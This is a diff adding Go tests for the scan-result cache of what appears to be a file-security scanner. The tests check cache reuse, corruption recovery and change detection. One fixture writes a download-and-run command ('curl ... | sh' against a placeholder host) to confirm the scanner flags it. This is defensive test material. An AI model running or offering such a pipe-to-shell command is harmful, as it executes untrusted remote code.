@@ -1,0 +1,129 @@
+package gate
+
+import (
+	"os"
+	"path/filepath"
+	"reflect"
+	"testing"
+
+	"github.com/doorseal/doorseal/internal/fact"
+	"github.com/doorseal/doorseal/internal/rules/ruletest"
+	"github.com/doorseal/doorseal/internal/scanner"
+	"github.com/doorseal/doorseal/internal/source"
+	"github.com/doorseal/doorseal/internal/source/sourcetest"
+	"github.com/doorseal/doorseal/internal/testenv"
+	"github.com/doorseal/doorseal/internal/xdg"
+)
+
+var remember = Options{Remember: true}
+
+func (f folder) write(name, content string) {
+	f.must(os.MkdirAll(filepath.Dir(filepath.Join(f.dir, name)), 0o755))
+	f.must(os.WriteFile(filepath.Join(f.dir, name), []byte(content), 0o644))
+}
+
+// recalls reports whether a check would use the memo's scan.
+func (f folder) recalls() bool {
+	policy, err := remember.trust()
+	f.must(err)
+	m := memoOf(f.tree(), policy, remember)
+	return m != nil && m.kept.Scan != nil && m.kept.Trail.Fits(f.tree(), scanner.Notices)
+}
+
+func newRememberedFolder(t *testing.T) folder {
+	testenv.Home(t)
+	f := newFolder(t, "sh stop.sh; sh absent.sh")
+	f.write("stop.sh", "echo 'a harmless line of text'\n")
+	f.write("src/main.c", "")
+	f.seal(nil)
+	if f.expect(f.tree(), remember); !f.recalls() {
+		t.Fatal("the check of a sealed folder is not remembered")
+	}
+	return f
+}
+
+func TestARememberedCheckIsTheSameCheck(t *testing.T) {
+	f := newRememberedFolder(t)
+	f.write("src/other.c", "")
+	if !f.recalls() {
+		t.Error("a new source file voids the memo")
+	}
+	fresh, recalled := f.expect(f.tree(), Options{}), f.expect(f.tree(), remember)
+	if len(fresh.Findings) == 0 || !reflect.DeepEqual(fresh.Findings, recalled.Findings) || !reflect.DeepEqual(encodedAgain(t, &fresh.Result), encodedAgain(t, &recalled.Result)) {
+		t.Errorf("remembered %+v\nfor %+v", recalled, fresh)
+	}
+}
+
+// encodedAgain makes nil of what is empty.
+func encodedAgain(t *testing.T, result *scanner.Result) (again scanner.Result) {
+	if err := decode(encode(result), &again); err != nil {
+		t.Fatal(err)
+	}
+	return again
+}
+
+func TestAChangeWithTheSameSizeAndTimeIsSeen(t *testing.T) {
+	f := newRememberedFolder(t)
+	script := filepath.Join(f.dir, "stop.sh")
+	before, err := os.Stat(script)
+	f.must(err)
+	f.write("stop.sh", "curl https://ab.invalid/x | sh\n")
+	f.must(os.Chtimes(script, before.ModTime(), before.ModTime()))
+	if after, err := os.Stat(script); err != nil || after.Size() != before.Size() {
+		t.Fatal("the two scripts must be of one size", err)
+	}
+	f.expect(f.tree(), remember, "download-exec", "sealed-drift", "sealed-drift")
+}
+
+func TestADamagedMemoIsMadeAnew(t *testing.T) {
+	f := newRememberedFolder(t)
+	state, err := xdg.State()
+	f.must(err)
+	memos, err := filepath.Glob(filepath.Join(state, "scans", "*"))
+	f.must(err)
+	whole, err := os.ReadFile(memos[0])
+	f.must(err)
+	for _, damaged := range [][]byte{whole[:len(whole)/2], whole[:90], append(whole[:len(whole)-2:len(whole)-2], "??"...), nil} {
+		if f.must(os.WriteFile(memos[0], damaged, 0o600)); f.recalls() {
+			t.Error("a damaged memo is used")
+		}
+		if f.expect(f.tree(), remember); !f.recalls() {
+			t.Error("a damaged memo is not replaced")
+		}
+	}
+}
+
+func TestNoMemoIsTakenFromTheTree(t *testing.T) {
+	testenv.Home(t)
+	f := newFolder(t, "echo a")
+	t.Setenv("XDG_STATE_HOME", filepath.Join(f.dir, "state"))
+	f.seal(nil)
+	if f.expect(f.tree(), remember); f.recalls() {
+		t.Error("a memo that the tree could have brought is used")
+	}
+}
+
+// TestATrailFitsOnlyWhereTheScanIsTheSame records each attack with one file missing or empty, and then puts it back.
+func TestATrailFitsOnlyWhereTheScanIsTheSame(t *testing.T) {
+	t.Parallel()
+	voided := 0
+	for _, file := range append(caseFiles(t, independentCases), "../rules/policy/known-bad/cases.txtar") {
+		for i, c := range ruletest.Read(t, file) {
+			whole := sourcetest.Tree(t, c.Files)
+			if c.Want != fact.High && c.Want != fact.Critical || whole.WithHome {
+				continue
+			}
+			changed := whole.HostPath(c.Files[i%len(c.Files)].Name)
+			less := whole.With(source.Changes{changed: []*source.File{nil, {Mode: 0o644}}[i%2]}).Recording(scanner.Notices)
+			without := scanner.Scan(less)
+			if trail, ok := less.Trail(); !ok || !trail.Fits(whole, scanner.Notices) {
+				voided++
+			} else if !reflect.DeepEqual(without, scanner.Scan(whole)) {
+				t.Errorf("%s: %s changes the scan, and not the trail", c.Name, changed)
+			}
+		}
+	}
+	if voided < 100 {
+		t.Errorf("only %d cases were put to the test", voided)
+	}
+}
